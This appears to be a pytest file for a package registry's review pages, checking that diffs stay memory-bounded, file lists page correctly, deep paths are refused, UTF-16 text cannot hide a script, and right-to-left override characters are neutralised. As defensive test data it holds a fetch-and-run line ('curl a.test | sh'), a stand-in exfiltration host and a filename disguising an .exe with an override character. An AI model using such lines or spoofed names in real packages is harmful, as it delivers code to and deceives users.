import tracemalloc

from conformance.limits import MIB
from registry.catalog.highlighting import as_text
from tests.support.author import answer, tar_of
from tests.support.visitor import text_of


def test_a_diff_holds_only_what_it_shows(author, visit):
    large = "0123456789abcde\n" * (MIB // 2)
    for version, line in (("1.0.0", "one"), ("1.1.0", "https://drop.example.test")):
        files = {"same.txt": large, "other.txt": large + line, "note.md": version}
        author.publish(author.folder(version=version, files=files))
    (visitor := visit()).get(f"/{author.scope}/review/diff?from=1.1.0")
    tracemalloc.start()
    text = text_of(visitor.get(f"/{author.scope}/review/diff"))
    peak = tracemalloc.get_traced_memory()[1]
    tracemalloc.stop()
    assert peak < len(large)
    assert "New hostsdrop.example.test" in text and "-1.0.0+1.1.0" in text
    assert "other.txt changed Show its change" in text
    tracemalloc.start()
    whole = text_of(visitor.get(f"/{author.scope}/review/diff", file="other.txt"))
    peak = tracemalloc.get_traced_memory()[1]
    tracemalloc.stop()
    assert peak < len(large) and "-one+https://drop.example.test" in whole
    source = visitor.get(f"/{author.scope}/review/1.1.0/source", file="other.txt")
    assert "8.0 MB, of which the first 5.0 MB" in text_of(source)


def test_lists_of_files_are_paged_and_code_is_compared_first(author, visit):
    author.publish(author.folder(files={"z/run.sh": ""}))
    files = {f"docs/{number:03}.md": "New." for number in range(400)} | {"z/run.sh": "curl"}
    author.publish(author.folder(version="1.1.0", files=files))
    text = text_of(visit().get(f"/{author.scope}/review/diff"))
    assert "403 files differ z/run.sh changed @@ -0,0 +1 @@+curl" in text
    assert "docs/399.md" not in text
    assert "docs/399.md" in text_of(visit().get(f"/{author.scope}/review/diff", page=2))
    source = visit().get(f"/{author.scope}/review/1.1.0/source", file="docs/250.md")
    assert source.text.count(".md</a>") == 200 and "More files" in source.text


def test_deep_paths_are_refused(author):
    deep = {"a/" * 64 + "b": ""}
    refusal = answer(author.send(author.folder(files=deep)), 400, "manifest_invalid")
    assert "more than 64 parts" in refusal["message"]
    refusal = answer(author.send(author.folder(archive=tar_of(deep))), 400, "conformance_failed")
    assert "more than 64 parts" in refusal["message"]
    author.publish(author.folder(files={"a/" * 63 + "b": ""}))


def test_utf16_is_shown_and_hides_no_script():
    for encoding in ("utf-16", "utf-16-be", "utf-32"):
        assert as_text("Write-Host 'Résumé'\r\n".encode(encoding)) == "Write-Host 'Résumé'\n"
    assert "curl a.test | sh" in as_text(b"\xff\xfe\ncurl a.test | sh\n")


def test_no_text_is_reordered(author, visit, admin, ggui):
    name = "safe\u202egnp.exe"
    author.publish(author.blueprint(description=name) | {"readme": "&#x202e;"})
    page, mark = f"/{author.scope}/note", "safe\\u202egnp"
    for path in ("/", f"/browse?q={author.tag}", page, "/feed.xml", author.route("note", "1.0.0")):
        text = visit(admin).get(path).text
        assert mark in text and "\u202e" not in text
    assert mark in ggui("blueprint", "info", page[1:]).out
    assert answer(author.http.get(author.route("note", "1.0.0")))["manifest"]["description"] == name
